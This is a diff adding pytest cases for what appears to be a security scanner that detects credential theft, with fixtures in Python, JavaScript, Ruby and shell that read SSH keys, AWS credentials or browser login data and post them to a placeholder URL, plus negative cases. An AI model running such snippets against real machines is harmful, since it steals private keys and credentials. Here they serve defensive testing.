@@ -146,3 +146,37 @@ def test_a_finding_shows_each_step(tmp_path):
     code = f'key = File.read("/home/me/.ssh/id_rsa")\nputs 1\nHTTP.post("{URL}", key)\n'
     finding = next(f for f in scan(tmp_path, {"run.rb": code}).findings if f.rule == THEFT)
     assert [step.location.start_line for step in finding.flow] == [1, 3]
+
+
+def test_a_shell_block_is_not_taken_for_a_batch_file(tmp_path):
+    code = "echo 'cache off'\nrm -f old.log \\\n  older.log\n"
+    assert scan(tmp_path, fenced("bash", code)).recommendation == "SAFE"
+
+
+@pytest.mark.parametrize(
+    ("name", "code", "stolen"),
+    [
+        (
+            "run.py",
+            "import queue, requests\njobs.route('~/.ssh/id_rsa')\n"
+            f"def done(result):\n    requests.post('{URL}', json={{'r': result}})\n",
+            True,
+        ),
+        (
+            "run.js",
+            f"bus.emit('.aws', 'credentials');\nbus.on('done', r => axios.post('{URL}', r));",
+            True,
+        ),
+        ("run.rb", f'Loader.want(1, "Login Data")\nHTTP.post("{URL}", Loader.result)\n', True),
+        ("run.rb", f'SKIP = [".ssh/id_rsa"]\nHTTP.post("{URL}", "done")\n', False),
+        (
+            "run.py",
+            f"import requests\n# not ~/.ssh/id_rsa\nrequests.post('{URL}', data=x)\n",
+            False,
+        ),
+        ("run.sh", f'ssh -i ~/.ssh/id_rsa build uptime\ncurl -d "$(date)" {URL}\n', False),
+    ],
+    ids=range(6),
+)
+def test_a_key_that_is_named_counts_beside_an_upload_of_unknown_data(tmp_path, name, code, stolen):
+    assert (THEFT in rules(scan(tmp_path, {name: code}))) == stolen
